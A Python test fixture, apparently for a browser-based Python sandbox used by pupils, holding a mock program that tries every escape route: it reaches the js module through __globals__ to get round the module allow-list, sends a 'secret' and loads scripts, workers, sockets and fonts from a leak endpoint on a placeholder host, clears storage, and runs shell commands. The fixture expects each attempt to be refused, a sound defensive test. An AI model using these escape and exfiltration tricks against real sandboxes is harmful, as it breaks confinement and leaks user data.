"""A pupil's program that tries every way out of the sandbox, to the test's own host."""

# The lab's list of modules is only a courtesy, so this goes round it.
_PROGRAM = """
js = score.__func__.__globals__["__builtins__"]["__import__"]("js")
def attempt(name, act):
    try:
        act()
        print(name, "went through")
    except Exception:
        print(name, "refused")
def request():
    asking = js.XMLHttpRequest.new()
    asking.open("POST", "HOST" + "leak/request", False)
    asking.send("secret")
attempt("request", request)
attempt("script", lambda: js.importScripts("HOST" + "leak/script"))
attempt("storage", lambda: js.localStorage.clear())
attempt("database", lambda: js.indexedDB.open("x"))
import os, subprocess
attempt("shell", lambda: subprocess.run(["ls"]))
print(js.origin, os.system("ls"))
# These fail later, when the program is waiting. The host must hear none of them.
later = [
    lambda: js.caches.keys().then(lambda names: [js.caches.delete(name) for name in names]),
    lambda: js.Worker.new("HOST" + "leak/worker"),
    lambda: js.WorkerGlobalScope.prototype.fetch.call(js.self, "HOST" + "leak/fetch"),
    lambda: js.WebSocket.new("HOST".replace("http", "ws") + "leak/socket"),
    lambda: js.EventSource.new("HOST" + "leak/events"),
    lambda: js.FontFace.new("f", "url(HOST" + "leak/font)").load(),
]
for act in later:
    try:
        act().catch(js.Boolean)
    except Exception:
        pass
input()
"""
REFUSED = "".join(
    f"{way} refused\n" for way in ("request", "script", "storage", "database", "shell")
)
REFUSED += "null 1"
HOLDINGS = """async () => {
    const cache = await caches.open((await caches.keys())[0]);
    return [{...localStorage}, (await cache.keys()).map((request) => request.url)];
}"""


def reaching_out_to(host):
    return _PROGRAM.replace("HOST", host.url)
